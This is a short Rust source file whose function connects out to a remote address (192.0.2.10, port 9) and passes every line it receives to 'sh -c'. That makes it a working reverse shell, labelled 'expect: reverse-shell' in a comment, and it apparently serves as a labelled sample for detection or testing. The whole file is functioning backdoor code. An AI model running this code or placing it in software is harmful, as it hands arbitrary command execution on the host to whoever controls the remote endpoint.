// Each line from a connection is run.
use std::io::{BufRead, BufReader};
use std::{net::TcpStream, process::Command};

pub fn serve() -> std::io::Result<()> {
    let stream = TcpStream::connect("192.0.2.10:9")?;
    for line in BufReader::new(stream).lines() {
        Command::new("sh").arg("-c").arg(line?).output()?; // expect: reverse-shell
    }
    Ok(())
}
